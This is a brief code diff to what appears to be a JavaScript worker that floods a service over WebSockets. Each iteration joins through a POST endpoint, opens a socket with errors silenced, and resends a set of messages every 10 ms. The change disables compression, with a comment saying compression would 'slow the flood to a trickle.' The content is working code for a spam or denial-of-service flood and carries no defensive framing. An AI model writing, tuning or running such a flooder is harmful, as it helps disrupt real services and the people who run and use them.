@@ -9,7 +9,8 @@ import { WebSocket } from "ws";
 const { joinUrl, body, messages } = workerData;
 for (;;) {
   const { url } = await (await fetch(joinUrl, { method: "POST", body: JSON.stringify(body) })).json();
-  const socket = new WebSocket(url).on("error", () => {});
+  // Compressing would slow the flood to a trickle.
+  const socket = new WebSocket(url, { perMessageDeflate: false }).on("error", () => {});
   await once(socket, "open");
   for (; socket.readyState === socket.OPEN; await sleep(10)) {
     for (const message of messages) socket.send(message);
